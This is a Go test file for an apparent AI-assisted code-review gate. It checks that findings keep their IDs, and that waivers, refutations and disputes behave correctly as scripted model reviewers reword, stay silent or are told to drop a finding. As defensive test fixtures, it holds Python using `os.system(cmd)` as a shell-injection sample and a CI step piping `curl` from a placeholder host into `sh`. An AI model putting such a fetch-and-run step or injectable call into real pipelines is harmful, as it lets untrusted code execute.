package cli

import (
	"encoding/json"
	"fmt"
	"os"
	"path/filepath"
	"regexp"
	"slices"
	"strings"
	"testing"

	assert "github.com/lensgate/lensgate/internal/testkit/asserttest"
	"github.com/lensgate/lensgate/internal/testkit/modeltest"
	"github.com/lensgate/lensgate/report"
)

// These tests tell the stories of a model that forgets, obeys, or words things its own way.

// A flag is what a scripted lens says of each added line that has some code.
type flag struct{ code, severity, title, repeats string }

var (
	injection = flag{code: "os.system(", severity: "high", title: "Shell injection"}

	shownFile = regexp.MustCompile(`^### (\S+)`)
	addedLine = regexp.MustCompile(`^(\d+)\+(.*)`)
	openLine  = regexp.MustCompile(`(?m)^([0-9a-f]{8}) \|.*\| open`)
)

// lensReply answers as a lens or, for a second check, lets the finding stand.
func lensReply(c *modeltest.Call, findings []report.Finding, resolved []string) {
	if c.Lens == report.CheckLens {
		c.Reply(modeltest.Stands)
		return
	}
	data, _ := json.Marshal(map[string]any{"findings": findings, "resolved": resolved, "security": "none", "data_integrity": "none", "verdict": "clean"})
	c.Reply(string(data))
}

func silent(c *modeltest.Call) { lensReply(c, nil, nil) }

func (f flag) answer(c *modeltest.Call) {
	var findings []report.Finding
	file := ""
	for line := range strings.SplitSeq(c.Prompt, "\n") {
		if m := shownFile.FindStringSubmatch(line); m != nil {
			file = m[1]
		} else if m := addedLine.FindStringSubmatch(line); m != nil && strings.Contains(m[2], f.code) {
			found := report.Finding{Severity: report.Severity(f.severity), File: file, Title: f.title, Detail: f.title, Evidence: m[2], Repeats: f.repeats}
			_, _ = fmt.Sscan(m[1], &found.LineStart)
			findings = append(findings, found)
		}
	}
	lensReply(c, findings, nil)
}

// obediently says nothing once it has been told to leave a finding alone.
func (f flag) obediently(c *modeltest.Call) {
	if strings.Contains(c.Prompt, "| waived by a person") || strings.Contains(c.Prompt, "| refuted: ") {
		silent(c)
	} else {
		f.answer(c)
	}
}

// resolvingOn resolves every open finding in a prompt that has some text.
func resolvingOn(text string) func(*modeltest.Call) {
	return func(c *modeltest.Call) {
		var ids []string
		for _, m := range openLine.FindAllStringSubmatch(c.Prompt, -1) {
			if strings.Contains(c.Prompt, text) {
				ids = append(ids, m[1])
			}
		}
		lensReply(c, nil, ids)
	}
}

func python(name string, body ...string) string {
	return "def " + name + "():\n    prepare()\n    cmd = 'ls'\n    " + strings.Join(body, "\n    ") + "\n    finish()\n    return cmd\n\n\n"
}

var (
	risky = python("run", "os.system(cmd)")
	safe  = python("run", "subprocess.run([cmd])")
)

// A tale is a branch with one lens, whose script the test changes as it goes.
type tale struct {
	*project
	switchable
	id string // of the blocker
}

func newTale(t *testing.T, config string, base ...string) *tale {
	s := &tale{}
	s.project = newProject(t, s.answer).branch(append(base, ".lensgate.yml", "lenses: [security]\n"+config)...)
	return s
}

// held starts with a blocker in a.py.
func held(t *testing.T) *tale {
	s := newTale(t, "")
	s.Commit("a.py", risky, "b.txt", "b\n")
	s.id = s.after(injection.answer, exitHeld).Findings[0].ID
	return s
}

// after reviews the branch with a script, and checks that the gate then says the same.
func (s *tale) after(script func(*modeltest.Call), exit int, args ...string) *report.Report {
	s.t.Helper()
	s.set(script)
	r := s.push(exit, slices.Concat(topic, args)...)
	s.want(exit, "gate")
	return r
}

func ids(findings []report.Finding) (all []string) {
	for _, f := range findings {
		all = append(all, f.ID)
	}
	return all
}

func (s *tale) wantOnlyTheBlocker(r *report.Report) {
	s.t.Helper()
	assert.Equal(s.t, "findings, new and fixed", fmt.Sprint(ids(r.Findings), r.Since.New, r.Since.Fixed), "["+s.id+"] [] []")
}

func TestAnOpenFindingKeepsItsIDInAnyWords(t *testing.T) {
	s := held(t)
	s.wantOnlyTheBlocker(s.after(flag{"os.system(", "high", "任意のコマンドが実行される", ""}.answer, exitHeld, "--fresh"))
	s.Commit("a.py", python("run", "os.system(cmd)  # may raise"))
	s.wantOnlyTheBlocker(s.after(flag{"os.system(", "high", "Unsichere Ausführung", ""}.answer, exitHeld))
	r := s.after(flag{"cmd = 'ls'", "high", "Wrong from the start", s.id}.answer, exitHeld, "--fresh")
	s.wantOnlyTheBlocker(r)
	assert.Contains(t, s.lastPrompt(), "`repeats`")
}

func TestASynthesisBlockerOutlastsNarrowingAndShrinking(t *testing.T) {
	s := newTale(t, "budget: {call_tokens: 4000}")
	s.Commit("a.py", risky, "b.txt", code("b", 130), "c.txt", code("c", 130))
	r := s.after(func(c *modeltest.Call) {
		if c.Lens != report.SynthesisLens {
			silent(c)
			return
		}
		lensReply(c, []report.Finding{{Severity: report.High, File: "a.py", LineStart: 4, Title: "The two ends differ", Detail: "d"}}, nil)
	}, exitHeld)
	assert.Equal(t, "origin", r.Findings[0].Origins[0].Kind, report.FromSynthesis)
	s.after(silent, exitHeld, "--fresh", "a.py")
	s.Git("rm", "-q", "b.txt", "c.txt")
	s.Commit()
	assert.Equal(t, "batches", len(s.after(silent, exitHeld).Plan.Batches), 1)
	s.Commit("a.py", safe)
	assert.Equal(t, "fixed", s.after(silent, exitPass).Since.Fixed[0].ID, r.Findings[0].ID)
	assert.Equal(t, "calls once it is settled", s.after(silent, exitPass).Usage.Calls, 0)
}

func TestABlockerReturnsWithItsCode(t *testing.T) {
	s := held(t)
	s.after(silent, exitHeld, "--fresh")
	s.Commit("a.py", safe)
	s.after(silent, exitPass)
	s.Git("revert", "--no-edit", "HEAD")
	assert.Equal(t, "reverted", s.after(silent, exitHeld).Findings[0].ID, s.id)

	// It returns among other lines too, and under another name.
	s.Commit("a.py", safe)
	s.after(silent, exitPass)
	s.Git("mv", "a.py", "c.py")
	s.Commit()
	s.after(silent, exitPass)
	s.Commit("c.py", python("run", "log(cmd)", "os.system(cmd)"))
	assert.Equal(t, "restored", s.after(silent, exitHeld).Findings[0].ID, s.id)
}

func TestABlockerFollowsItsFunctionToAnotherFile(t *testing.T) {
	s := held(t)
	s.Commit("a.py", python("other", "pass"), "c.py", "import os\n\n\n"+risky)
	f := s.after(silent, exitHeld).Findings[0]
	assert.Equal(t, "moved", fmt.Sprint(f.ID, f.File, f.LineStart), fmt.Sprint(s.id, "c.py", 7))
	s.Commit("c.py", safe)
	s.after(silent, exitPass)
}

func TestAWaiverCoversOnePlaceAtOneSeverity(t *testing.T) {
	for name, c := range map[string]struct {
		files []string
		says  flag
		exit  int
	}{
		"lines above":        {[]string{"a.py", strings.Repeat("import os\n", 10) + "\n\n" + risky}, injection, exitPass},
		"in like words":      {[]string{"a.py", risky + "x = 1\n"}, flag{"os.system(", "high", "Command injection is possible", ""}, exitPass},
		"another function":   {[]string{"a.py", risky + python("serve", "os.system(cmd)")}, injection, exitHeld},
		"moved to another":   {[]string{"a.py", safe + python("serve", "os.system(cmd)")}, injection, exitHeld},
		"another file":       {[]string{"c.py", risky}, injection, exitHeld},
		"moved to that file": {[]string{"a.py", safe, "c.py", risky}, injection, exitHeld},
		"a higher severity":  {[]string{"a.py", risky + "x = 1\n"}, flag{"os.system(", "critical", injection.title, ""}, exitHeld},
		"another defect":     {[]string{"a.py", risky + "x = 1\n"}, flag{"os.system(", "high", "The exit status is lost", ""}, exitHeld},
		"the line above":     {[]string{"a.py", strings.Replace(risky, "'ls'", "input()", 1)}, injection, exitHeld},
	} {
		t.Run(name, func(t *testing.T) {
			s := held(t)
			s.want(exitPass, "waive", s.id, "--reason", "it is a constant")
			s.Commit(c.files...)
			s.after(c.says.answer, c.exit)
		})
	}
}

func TestAWaiverPassesToARepeatOnlyAtItsOwnPlace(t *testing.T) {
	s := held(t)
	s.want(exitPass, "waive", s.id, "--reason", "it is a constant")
	r := s.after(flag{"os.system(", "high", "Ganz andere Worte", s.id}.answer, exitPass, "--fresh")
	assert.Equal(t, "released", fmt.Sprint(r.Gate.Released), fmt.Sprint([]report.Cause{{
		Kind: report.CauseBlocker, Finding: s.id, Review: r.ID, ReleasedBy: report.ByWaiver,
	}}))
	s.Commit("c.py", python("serve", "os.system(cmd)"))
	r = s.after(flag{"os.system(", "high", injection.title, s.id}.answer, exitHeld)
	assert.Equal(t, "held for", r.Blockers()[0].File, "c.py")
}

func TestALapsedWaiverHoldsThoughTheLensIsSilent(t *testing.T) {
	for name, lapse := range map[string]func(*tale){
		"expired":           func(s *tale) { s.want(exitPass, "waive", s.id, "--reason", "briefly", "--until", "1ms") },
		"edited":            func(s *tale) { s.Commit("a.py", python("run", "os.system(cmd + arg)")) },
		"edited just above": func(s *tale) { s.Commit("a.py", strings.Replace(risky, "'ls'", "input()", 1)) },
	} {
		t.Run(name, func(t *testing.T) {
			s := held(t)
			s.want(exitPass, "waive", s.id, "--reason", "it is a constant")
			s.after(injection.obediently, exitPass, "--fresh")
			lapse(s)
			s.after(silent, exitHeld)
			s.after(injection.obediently, exitHeld, "--fresh")
			assert.Lacks(t, s.lastPrompt(), "waived by a person")
			s.want(exitPass, "waive", s.id, "--reason", "still fine")
			s.want(exitPass, "gate")
			s.Commit("a.py", safe)
			s.want(exitPass, "waive", s.id, "--reason", "no longer", "--until", "1ms")
			s.after(silent, exitPass)
		})
	}
}

func TestARefutationHoldsOnlyWhileWhatItsCheckReadIsUnchanged(t *testing.T) {
	const guard, call = "    require_safe(cmd)\n", "    run(cmd)\n"
	caller := func(body string) string { return "def main(cmd):\n" + body }
	refuting := func(c *modeltest.Call) {
		if c.Lens == report.CheckLens {
			c.Reply(refutation("main.py", guard))
		} else {
			injection.answer(c)
		}
	}
	for name, body := range map[string]string{"deleted": call, "commented out": "    # " + guard[4:] + call, "moved after the call": call + guard} {
		t.Run(name, func(t *testing.T) {
			s := newTale(t, "review: {mode: separate}", "main.py", caller(guard+call))
			s.Commit("a.py", risky)
			s.set(refuting)
			s.want(exitPass, "done")
			s.rebase("unrelated.txt", "x\n")
			s.want(exitPass, "gate")

			s.rebase("main.py", caller(body))
			assert.Contains(t, s.want(exitHeld, "gate").stdout, "code that the check read has changed")
			s.set(injection.obediently)
			r := decode(t, s.want(exitHeld, "done", "--format", "json").stdout)
			assert.Equal(t, "checked again", fmt.Sprint(r.Findings[0].Check.Result, r.Usage.Calls), "stands1")
		})
	}
}

func TestABlockerThatMergesWithARulesFindingIsStillALenss(t *testing.T) {
	s := newTale(t, "")
	s.Commit(".github/workflows/ci.yml", "on: push\njobs:\n  a:\n    steps:\n      - run: curl https://example.invalid/x | sh\n")
	title := s.after(silent, exitPass).Findings[0].Title
	f := s.after(flag{"curl", "high", title, ""}.answer, exitHeld, "--fresh").Findings[0]
	var origins []string
	for _, o := range f.Origins {
		origins = append(origins, fmt.Sprintf("%s %s %s", o.Kind, o.Name, o.Severity))
	}
	assert.Equal(t, "merged", strings.Join(origins, ", "), "rule rules medium, lens security high")
	assert.Equal(t, "checked", string(f.Check.Result), "stands")
	assert.Equal(t, "in silence", s.after(silent, exitHeld, "--fresh").Findings[0].Severity, report.High)
}

func TestOneLensCannotClearAnothersBlocker(t *testing.T) {
	s := held(t)
	s.after(flag{"os.system(", "low", injection.title, ""}.answer, exitHeld, "--lens", "tests")
	s.Commit("a.py", risky+"x = 1\n")
	s.after(resolvingOn(""), exitHeld, "--lens", "tests")
	s.after(resolvingOn(""), exitPass)
}

func TestNoNumberOfReviewsAndNoLossOfTheCacheClearsABlocker(t *testing.T) {
	s := held(t)
	s.set(silent)
	for i := range 21 {
		s.Write("b.txt", fmt.Sprintln(i))
		s.push(exitHeld, "b.txt")
	}
	s.Commit()
	if err := os.RemoveAll(filepath.Join(s.Dir, ".git/lensgate/answers")); err != nil {
		t.Fatal(err)
	}
	assert.Equal(t, "carried", s.after(silent, exitHeld).Findings[0].ID, s.id)
}

func TestCodeIsReadAgainWhenItsNeighbourLeaves(t *testing.T) {
	s := newTale(t, "")
	s.Commit("model.py", "email = Column()\n", "0001.sql", "ALTER TABLE users ADD email;\n")
	s.after(silent, exitPass)
	s.Commit("model.py", "email = Column(Text)\n")
	assert.Equal(t, "edited", ledger(s.after(silent, exitPass)), "0001.sql reused, model.py reviewed")
	s.Git("rm", "-q", "0001.sql")
	s.Commit()
	assert.Equal(t, "left", ledger(s.after(flag{"Column", "high", "No migration", ""}.answer, exitHeld)), "model.py reviewed")
}

func TestAFixInAnotherFileClearsABlockerWhileItIsThere(t *testing.T) {
	s := newTale(t, "")
	s.Commit("model.py", "email = Column()\n")
	id := s.after(flag{"Column", "high", "No migration for this column", ""}.answer, exitHeld).Findings[0].ID
	migrating := resolvingOn("ALTER TABLE")
	s.Commit("notes.txt", "n\n")
	s.after(migrating, exitHeld)

	s.Commit("0001.sql", "ALTER TABLE users ADD email;\n")
	r := s.after(migrating, exitPass)
	assert.Equal(t, "fixed, in one call", fmt.Sprint(r.Since.Fixed[0].ID, r.Usage.Calls, len(r.Findings)), fmt.Sprint(id, 1, 0))
	assert.Contains(t, s.lastPrompt(), "## model.py\n1 email = Column()")
	s.Commit("0001.sql", "ALTER TABLE users ADD email TEXT;\n")
	s.after(silent, exitPass)

	s.Git("rm", "-q", "0001.sql")
	s.Commit("notes.txt", "other\n")
	assert.Equal(t, "back", s.after(silent, exitHeld).Findings[0].ID, id)
}

func TestAResolvedBlockerReturnsWhenAGuardInItsFileIsTakenBack(t *testing.T) {
	s := held(t)
	s.Commit("a.py", "require_safe()\n"+risky)
	s.after(resolvingOn("require_safe"), exitPass)
	s.Commit("a.py", risky+"unrelated()\n")
	s.after(silent, exitHeld)
}

func TestTheRulesAreWorkedOutAnewAfterARebase(t *testing.T) {
	const charge = "package shop\n\nfunc Charge() {}\n"
	s := newTale(t, "review: {mode: separate}", "go.mod", "module shop\n", "pay.go", charge+"\nfunc Void() {}\n")
	s.Commit("pay.go", charge)
	s.set(silent)
	s.want(exitPass, "done")
	calls := len(s.server.Calls())

	s.rebase("cancel.go", "package shop\n\nfunc Cancel() { Void() }\n")
	assert.Contains(t, s.want(exitHeld, "done").stdout, "Void is removed or renamed")
	var result gateResult
	if err := json.Unmarshal([]byte(s.want(exitHeld, "gate", "--format", "json").stdout), &result); err != nil {
		t.Fatal(err)
	}
	s.want(exitPass, "waive", result.Gate.Causes[0].Finding, "--reason", "it is built only on request")
	s.want(exitPass, "gate")
	s.want(exitPass, "waive", result.Gate.Causes[0].Finding, "--reason", "no longer", "--until", "1ms")
	s.want(exitHeld, "gate")
	s.rebase("cancel.go", "package shop\n")
	s.want(exitPass, "gate")
	assert.Equal(t, "calls", len(s.server.Calls()), calls)
}

func TestARulesBlockerHoldsWhereverItsFileGoes(t *testing.T) {
	s := newTale(t, "")
	s.Stage("a.txt", "<<<<<<< HEAD\na\n=======\nb\n>>>>>>> other\n", "b.txt", "b\n")
	s.set(silent)
	s.push(exitHeld, "--staged")
	s.Commit()
	s.Write("b.txt", "c\n")
	s.push(exitHeld)
	s.Git("mv", "a.txt", "c.txt")
	s.Commit()
	s.after(silent, exitHeld, "b.txt")
	s.Commit("c.txt", "a\n")
	s.after(silent, exitPass, "b.txt")
}

func TestPruningChangesNoDecision(t *testing.T) {
	s := held(t)
	s.Commit("a.py", safe)
	s.after(silent, exitPass)
	s.Git("revert", "--no-edit", "HEAD")
	s.after(silent, exitHeld, "b.txt")
	before := s.want(exitHeld, "gate").stdout
	assert.Contains(t, s.want(exitPass, "prune", "--older-than", "0d").stdout, "1 report")
	assert.Equal(t, "the gate", s.want(exitHeld, "gate").stdout, before)
	s.after(silent, exitHeld)
}

func TestFindingsCarryFromStagedWorkToTheBranch(t *testing.T) {
	s := newTale(t, "")
	for i := range 5 {
		s.Stage(fmt.Sprint("f", i, ".py"), python(fmt.Sprint("run", i), "os.system(cmd)"))
	}
	s.set(injection.answer)
	s.push(exitHeld, "--staged")
	s.Commit()
	s.Write("f2.py", python("run2", "pass"))
	unstaged := s.push(exitHeld)
	s.Commit()
	whole := s.after(injection.answer, exitHeld)
	for _, r := range []*report.Report{unstaged, whole} {
		assert.Equal(t, "new, open, fixed and blocking", fmt.Sprint(len(r.Since.New), len(r.Since.Open), len(r.Since.Fixed), len(r.Blockers())), "0 4 1 4")
	}
	assert.Equal(t, "ledger", ledger(whole), "f0.py reused, f1.py reused, f2.py reviewed, f3.py reused, f4.py reused")
}

func TestAReadingOfOnlyTheLastCommitCannotClearAnEarlierEdit(t *testing.T) {
	s := held(t)
	edited := python("run", "os.system(cmd or 'ls')") + code("far", 20)
	s.Commit("a.py", edited)
	s.Commit("a.py", edited+"last()\n")
	s.set(silent)
	s.push(exitPass, "--range", "HEAD~1...HEAD")
	s.want(exitHeld, "gate")
}

func TestADisputeAloneClearsNothing(t *testing.T) {
	s := newTale(t, "review: {mode: separate, auto_fix: true}")
	own := filepath.Join(t.TempDir(), "own.yml")
	dispute := `review: {fix_command: "sed -n 's/^## \\([0-9a-f]*\\) .*/DISPUTE \\1: it is meant/p'"}`
	if err := os.WriteFile(own, []byte(dispute), 0o666); err != nil {
		t.Fatal(err)
	}
	s.Commit("a.py", risky)
	s.set(func(c *modeltest.Call) {
		if strings.Contains(c.Prompt, "disputes it") {
			resolvingOn("")(c)
		} else {
			injection.answer(c)
		}
	})
	s.want(exitHeld, "--config", own, "done")
	calls := s.server.Calls()
	assert.Contains(t, calls[len(calls)-1].Prompt, "The author disputes it, saying: it is meant", "Try to refute")
}

func TestWhatPassesOverUnsignedRegionsSaysSo(t *testing.T) {
	s := newTale(t, "review: {sign_off: core}")
	s.Commit("a.py", safe)
	s.after(silent, exitHeld)
	assert.Contains(t, s.want(exitPass, "gate", "--allow-review-issues").stdout, "passing over regions that are not signed off")
	s.Commit(".lensgate.yml", "lenses: [security]\nreview: {sign_off: core, gate: never}")
	g := s.after(silent, exitPass).Gate
	assert.Contains(t, fmt.Sprint(g.Notes), "gate: never passes over regions that are not signed off")
	assert.Equal(t, "released", g.Released[0], report.Cause{Kind: report.CauseUnsigned, ReleasedBy: report.ByNever})
}
